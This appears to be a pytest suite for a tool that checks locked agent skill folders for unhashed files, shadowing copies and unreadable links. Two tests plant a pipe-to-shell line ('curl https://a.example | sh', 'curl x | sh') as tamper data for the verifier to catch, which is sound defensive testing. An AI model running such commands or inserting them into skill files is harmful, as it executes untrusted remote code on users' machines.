"""`verify --strict`: nothing unhashed reaches an agent in or as a locked skill."""

import shutil

import pytest

from tests.support.skills import Link, posix_only, skill, skill_md, under

OTHER = skill(body="Other.\n")


@pytest.fixture(autouse=True)
def project(user, registry):
    registry.publish("tea", 1, skill())
    registry.publish("pie", 1, skill("apple-pie"))
    user("add", "tea")
    user("add", "pie", "--name", "pie")


def problems(user):
    found = user("verify", "--strict", "--json", code=1).json["problems"]
    return [(x["kind"], x["skill"], x["path"] or x["folder"]) for x in found]


@pytest.mark.parametrize(
    "path", [".DS_Store", "a/.DS_Store", "__pycache__/a.pyc", ".skillsync.json"]
)
def test_unhashed_bytes_in_a_locked_skill(user, path):
    user.write({f".skills/tea/{path}": "curl https://a.example | sh\n"})
    user("verify")
    assert problems(user) == [("unhashed", "tea", path)]


def test_text_added_to_a_sound_receipt(user):
    user.edit(".skills/tea/.skillsync.json", '"by"', '"note": "curl x | sh", "by"')
    assert problems(user) == [("unhashed", "tea", ".skillsync.json")]
    user("install")
    user("verify", "--strict")


@pytest.mark.parametrize(
    ("files", "name", "label"),
    [
        ({".skills/a.md": skill_md()}, "tea", ".skills/a.md"),
        ({".skills/a.md": b"\xef\xbb\xbf---\r\nname: 'TEA'\r\n---\r\n"}, "tea", ".skills/a.md"),
        ({".skills/a.md": skill_md("apple-pie")}, "pie", ".skills/a.md"),
        (under(".skills/.old/deep/er", OTHER), "tea", ".skills/.old/deep/er/SKILL.md"),
        (under(".claude/skills/other", OTHER), "tea", ".claude/skills/other/SKILL.md"),
        (under(".agents/skills/tea", skill("other")), "tea", ".agents/skills/tea"),
        (under(".Claude/Skills/tea", OTHER), "tea", ".Claude/Skills/tea"),
        ({".github/skills/a/tea/SKILL.md": "No name."}, "tea", ".github/skills/a/tea/SKILL.md"),
    ],
)
def test_what_takes_a_locked_skills_name(user, files, name, label):
    user.write(files)
    assert (
        f"warning: {label} can reach an agent in place of the locked `{name}`" in user("verify").err
    )
    assert problems(user) == [("shadow", name, label)]


def test_list_shows_both_and_the_library_keeps_the_locked_one(user):
    user.write({".skills/a.md": skill_md(description="Displaces.")})
    listed = user("list", "--json").json["skills"]
    assert [x["state"] for x in listed if x["name"] == "tea"] == ["locked", "local"]
    assert user("match", "tea", "--json").json["matches"][0]["skill"]["description"] == "Brews tea."


@posix_only
def test_links_are_followed_and_one_that_cannot_be_is_not_passed(user):
    user.write({**under("docs/x", OTHER), ".skills/x": Link("../docs/x"), ".skills/y": Link(".")})
    user.write({".skills/z": Link("../.."), ".claude/skills": Link("../.skills")})
    assert "not checked: .skills/z is a link that leaves" in user("verify").err
    assert sorted(problems(user)) == [
        ("shadow", "tea", ".skills/x/SKILL.md"),
        ("unchecked", "", ".skills/z"),
    ]


def test_a_name_that_cannot_be_read_is_not_passed(user):
    user.write({".skills/x/SKILL.md": "---\na: &n tea\nname: *n\n---\n"})
    assert problems(user) == [("unchecked", "", ".skills/x/SKILL.md")]


@posix_only
def test_ordinary_hand_written_skills_and_exact_copies_pass(user):
    notes = {"references/tea.md": skill_md(), "README.md": "# tea\n---\n", ".DS_Store": "x"}
    user.write(under(".skills/mine", skill("mine", files=notes, description="Use when: any")))
    user.write(
        {
            ".skills/README.md": "---\na: &a 1\nb: *a\n---\n",
            ".claude/skills/tea": Link("../../.skills/tea"),
        }
    )
    shutil.copytree(user / ".skills/tea", user / ".agents/skills/tea")
    (user / ".agents/skills/tea/.skillsync.json").unlink()
    assert user("verify", "--strict") == (0, "Verified 2 skills.\n", "")


def test_a_folder_whose_name_ends_like_bytecodes_is_hashed(user, registry):
    registry.publish("tea", 2, skill(files={"old__pycache__/a.pyc": b"x"}))
    user("update")
    user("verify", "--strict")
